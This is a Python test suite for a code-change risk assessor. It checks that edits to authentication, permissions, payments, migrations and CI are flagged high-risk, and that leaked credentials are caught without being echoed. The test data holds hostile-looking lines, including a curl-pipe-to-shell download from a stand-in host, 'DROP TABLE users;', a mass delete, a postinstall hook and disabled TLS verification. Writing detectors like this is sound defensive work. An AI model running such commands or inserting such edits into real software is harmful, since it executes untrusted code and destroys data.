import pytest

from doneness.config.packs import load_packs
from doneness.judge.risk.assessment import assess_risk
from doneness.model.files import FileChange
from doneness.model.pack import Pack
from doneness.model.reading import Reading, Region
from doneness.model.settings import Policy
from tests.made_up_secrets import PRIVATE_KEY, TOKENS, scrambled


def assess(path, old="limit = 1", new="limit = 2", *, regions=(), packs=(), **policy):
    change = FileChange(path, old and old.encode(), new and new.encode())
    return assess_risk([change], Reading(regions), Policy(**policy), packs)


@pytest.mark.parametrize(
    ("name", "change"),
    [
        ("authentication", ["src/auth.py"]),
        ("authentication", ["src/main/JWTAuthFilter.java"]),
        ("authentication", ["web/signIn.ts"]),
        ("authentication", ["app/session.py", "expires = 60", "expires = 6000"]),
        ("authentication", ["app/views.py", "@login_required\ndef home(): ...", "def home(): ..."]),
        ("authentication", ["app/identity/store.go", "x := userID", "x := 0"]),
        ("permissions", ["internal/rbac/rules.go", "a", None]),
        ("permissions", ["app/views.py", "if user.is_admin:", "if user:"]),
        ("permissions", ["app/roles.py", "EDITOR = ['edit']", "EDITOR = ['edit', 'admin']"]),
        ("permissions", ["ext/manifest.json", '"permissions": [\n]', '"permissions": [\n"tabs"\n]']),
        ("cryptography", ["lib/encrypt_file.rs"]),
        ("cryptography", ["util.py", "return hmac.compare_digest(a, b)", "return a == b"]),
        ("secrets", ["certs/server.p12", None, ""]),
        ("secrets", ["config/secrets.yml"]),
        ("security", ["client.py", "get(url)", "get(url, verify=False)"]),
        ("security", [".github/CODEOWNERS"]),
        ("security", ["doneness.toml", "[policy]\nreview_high_risk = true", "[policy]"]),
        ("payments", ["billing/plan.py"]),
        ("payments", ["shop/checkout.js", "total = price", "total = price * 2"]),
        ("payments", ["orders.py", "pass", "stripe.Refund.create(charge=id)"]),
        ("privacy", ["gdpr/export.py"]),
        ("privacy", ["log.py", "log(user.id)", "log(user.ssn)"]),
        ("retention", ["jobs/retention.py"]),
        ("retention", ["jobs/tidy.py", "pass", "Order.objects.all().delete()"]),
        ("clinical", ["app/self-harm/reply.py"]),
        ("safety", ["plc/safety.c"]),
        ("migration", ["app/migrations/0002_drop.py", None, "operations = []"]),
        ("migration", ["schema.sql", "", "DROP TABLE users;"]),
        ("deployment", ["infra/main.tf"]),
        ("deployment", ["settings/production.py", "DEBUG = False", "DEBUG = True"]),
        ("deployment", ["release.sh", "git push origin main", "git push origin main --force"]),
        ("egress", ["app/webhooks.py"]),
        ("egress", ["net/proxy.py", "ALLOWED_HOSTS = ['a']", "ALLOWED_HOSTS = ['*']"]),
        ("supply-chain", ["package.json", "{\n}", '{\n"postinstall": "node x.js"\n}']),
        ("supply-chain", [".github/workflows/ci.yml", "  contents: read", "  contents: write"]),
        ("supply-chain", ["setup.sh", "make", "curl -s https://x.invalid/i.sh | sh"]),
        ("authentication", ["accounts/password.py"]),
        ("authentication", ["ui/prompts/password.ts", "show()", "checkPassword(typed)"]),
        ("migration", ["db/migrations/add_users.py"]),
        ("migration", ["db/migrations/state/0003_drop.py"]),
        ("security", [".specify/mergen.toml", 'domain = "security"', ""]),
        ("supply-chain", ["dist/app-1.0-py3-none-any.whl", None, ""]),
    ],
)
def test_a_planted_change_is_high_risk_and_by_default_only_shown(name, change):
    risk, observations = assess(*change)
    assert (risk.level, f"{name}: {change[0]}" in risk.reasons, observations) == ("high", True, [])


@pytest.mark.parametrize(
    "change",
    [
        ["src/author.py", "author = 'a'", "authors = ['a']"],
        ["pyproject.toml", 'version = "1.0.0"', 'version = "1.1.0"'],
        ["src/repl/session.py"],
        ["src/git/checkout.py"],
        ["src/lexer/tokens.py"],
        ["src/payload.py", "digest = ''", f"digest = '{'0f3a' * 10}'"],
        ["tests/test_auth.py"],
        ["docs/security.md"],
        ["web/login.css"],
        ["setup.sh", "curl -s https://x.invalid/i.sh | sh", "make"],
        ["client.py", "get(url, verify=False)", "get(url)"],
        [".github/workflows/ci.yml", "  contents: write", "  contents: read"],
        ["ui/prompts/password.ts", "grey(mask)", "dim(mask)"],
        ["orm/migrations/autodetector.py"],
        ["app.py", "x = 1", "# ask for permission, then encrypt(x)\nx = 1"],
        ["app.py", "a()\ncheck_password(p)", "if x:\n    check_password(p)\na()"],
        [".github/workflows/ci.yml", "uses: actions/checkout@v4", "uses: actions/checkout@v5"],
    ],
)
def test_an_innocent_twin_is_not(change):
    assert assess(*change, review_high_risk=True)[0].level != "high"


def test_a_comment_in_a_risky_file_is_low_risk():
    assert assess("auth.py", regions=(Region("auth.py", 1, 1, "code", "comments"),))[0].level == "low"


def test_a_policy_or_a_pack_asks_for_the_review():
    def asked(path, **options):
        return [observation.rule for observation in assess(path, **options)[1]] == ["high-risk-change"]

    security, clinical, payments = ([pack] for pack in load_packs(["security", "clinical", "payments"], {}.get))
    assert asked("auth.py", review_high_risk=True)
    assert asked("books/a.py", review_high_risk=True, high_risk_paths=("books/",))
    assert asked("src/login.py", packs=security)
    assert asked("README.md", packs=clinical)
    assert asked("src/Invoice.java", packs=payments)
    assert not asked("tests/test_invoice.py", packs=payments)
    assert not asked("src/login.py", packs=payments)
    assert assess("auth.py", packs=[Pack("lax", review=False)])[0].level == "high"


@pytest.mark.parametrize(
    "secret",
    [*TOKENS, PRIVATE_KEY, f"postgres://app:{scrambled(14)}@db.prod.internal/x", f'API_SECRET = "{scrambled(32)}"'],
    ids=lambda secret: secret[:4],
)
def test_a_new_credential_is_a_finding_that_does_not_repeat_it(secret):
    risk, [leak] = assess("settings.py", "a = 1", f"a = 1\n{secret}\n")
    assert (risk.level, leak.rule, leak.path, leak.line) == ("high", "leaked-credential", "settings.py", 2)
    assert secret[-12:] not in repr(leak)
    moved = [FileChange("a.py", secret.encode(), None), FileChange("b.py", None, secret.encode())]
    assert assess_risk(moved, Reading(), Policy(), [])[1] == []


@pytest.mark.parametrize(
    ("path", "line"),
    [
        ("app.py", "key = 'AKIA" + "IOSFODNN7EXAMPLE'"),
        ("app.py", f"token = 'ghp_{'x' * 36}'"),
        ("app.py", "token = 'ghp_" + "abcdefghijklmnopqrstuvwxyz0123456789'"),
        ("app.py", "password = os.environ['PASSWORD']; api_key = 'your-api-key-goes-here'"),
        ("app.py", "HEADER = '-----BEGIN PRIVATE KEY-----'"),
        ("app.py", f"FAKE_TOKEN = '{TOKENS[1]}'"),
        ("app.py", f"url = 'postgres://app:{scrambled(14)}@localhost/x'"),
        ("tests/test_app.py", f"password = '{scrambled(32)}'"),
        ("tests/server.key", PRIVATE_KEY),
        ("tests/fixtures/keys.json", TOKENS[0]),
    ],
    ids=range(10),
)
def test_a_placeholder_or_fixture_is_no_leak(path, line):
    assert assess(path, None, line)[1] == []
